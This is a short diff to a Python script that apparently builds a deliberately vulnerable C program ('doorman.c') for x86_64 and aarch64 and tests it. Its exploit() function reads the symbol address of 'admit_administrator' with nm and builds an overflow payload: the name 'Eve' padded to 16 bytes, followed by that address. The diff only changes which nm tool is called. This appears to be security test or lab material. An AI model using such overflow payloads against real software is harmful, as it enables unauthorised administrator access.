@@ -9,9 +9,9 @@ import sys
 import tempfile
 from pathlib import Path
 
-from cross import compiler
+from cross import compiler, tool
 from guests.lineups import Machines
-from toolchain import WARNINGS, check_run, host_tool
+from toolchain import WARNINGS, check_run
 
 SOURCE = Path(__file__).with_name("doorman.c")
 ABIS = ("x86_64", "aarch64")
@@ -27,7 +27,7 @@ def build(abi: str, folder: Path) -> Path:
 
 def exploit(program: Path) -> bytes:
     """A name, and then the address that this build has for the administrator's function."""
-    symbols = check_run(host_tool("nm", ("gcc-multilib", "linux-libc-dev")), program)
+    symbols = check_run(tool("x86_64", "nm"), program)
     (address,) = re.findall(r"^(\w+) t admit_administrator$", symbols, re.MULTILINE)
     return b"Eve".ljust(16, b"\0") + int(address, 16).to_bytes(8, "little")
 
